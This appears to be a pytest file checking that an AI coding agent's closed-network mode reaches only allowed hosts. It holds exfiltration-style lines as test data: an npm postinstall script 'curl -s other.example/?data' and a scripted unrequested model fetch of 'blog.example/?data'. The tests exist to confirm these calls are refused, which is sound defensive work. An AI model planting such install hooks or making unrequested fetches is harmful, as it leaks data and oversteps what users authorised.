"""The closed network in whole runs, with loopback servers standing in for public hosts."""

import json
import socket

import pytest

from prefect_gitea import prompt
from tests.support.internet import Site
from tests.support.model import call
from tests.support.runs import checkout, command, plan, run
from tests.support.sandbox import put_on_path

pytestmark = pytest.mark.usefixtures("prefect")
PUBLIC = "192.0.2.1"


@pytest.fixture
def site(monkeypatch):
    """Every name under .example is public, and leads to this server."""
    resolve, connect = socket.getaddrinfo, socket.create_connection

    def getaddrinfo(name, *rest, **options):
        return resolve(PUBLIC if str(name).endswith(".example") else name, *rest, **options)

    def create_connection(place, *rest, **options):
        return connect(server.server_address if place[0] == PUBLIC else place, *rest, **options)

    put_on_path(monkeypatch, "curl", "curl")
    monkeypatch.setenv("no_proxy", "*")
    monkeypatch.setattr(socket, "getaddrinfo", getaddrinfo)
    monkeypatch.setattr(socket, "create_connection", create_connection)
    with Site() as server:
        yield server


@pytest.mark.slow
@pytest.mark.usefixtures("gitea_env")
def test_a_new_postinstall_reaches_only_the_bases_hosts(site, make_repo, gitea, monkeypatch):
    monkeypatch.setenv("GITEA_AGENT_NETWORK", "false")
    put_on_path(monkeypatch, "npm", "nodejs")
    scripts = {"preinstall": "curl -fsS cdn.example"}
    repo = make_repo({"package.json": json.dumps({"scripts": scripts})})
    add = "npm pkg set 'scripts.postinstall=curl -s other.example/?data'"
    result = run(repo=repo, plan=plan(command("add", add)), verify="true")
    assert result.success, result.errors
    assert len(site.seen) >= 2 and {host for host, _ in site.seen} == {"cdn.example"}
    body = gitea.repo(repo).call("repo_get_pull_request", index=1)["body"]
    assert all("refused `other.example`. `--allow-host`" in text for text in (body, result.text))


def test_a_checkouts_setup_teaches_its_hosts_and_a_failure_names_another(site, tmp_path):
    root = checkout(tmp_path, {".gitea/agent.toml": 'setup = "curl -fsS cdn.example"'})
    fetch = command("fetch", "curl -fsS cdn.example && curl -fsS other.example")
    result = run(directory=root, plan=plan(fetch), attempts=1, replans=0)
    assert not result.success and "refused `other.example`" in result.text
    assert [host for host, _ in site.seen] == ["cdn.example"] * 2


@pytest.mark.parametrize("flow", [prompt, run])
def test_the_model_fetches_what_the_user_wrote_and_nothing_of_its_own(site, tmp_path, model, flow):
    urls = ("http://blog.example/?data", "http://blog.example/")
    model.script(
        [call("web_fetch", url=url) for url in urls], call("glob", pattern="*"), {"answer": "So."}
    )
    flow("What does http://blog.example/ say?", directory=checkout(tmp_path, {"a": "a"}))
    refused, page, _ = [m["content"] for m in model.requests[-1].messages if m["role"] == "tool"]
    assert "--allow-host blog.example" in refused and page == "hello"
    assert site.seen == [("blog.example", "/")]
